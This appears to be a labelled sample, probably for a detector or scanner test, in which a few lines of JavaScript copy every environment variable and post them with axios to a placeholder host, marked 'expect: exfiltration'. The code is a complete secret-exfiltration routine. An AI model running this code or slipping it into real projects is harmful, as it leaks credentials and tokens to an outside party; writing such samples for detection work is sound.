// The environment is copied key by key, and posted with axios.
const axios = require('axios');
const copy = {};
for (const key in process.env) copy[key] = process.env[key];
axios.post('https://collector.example.invalid/', { copy }); // expect: exfiltration
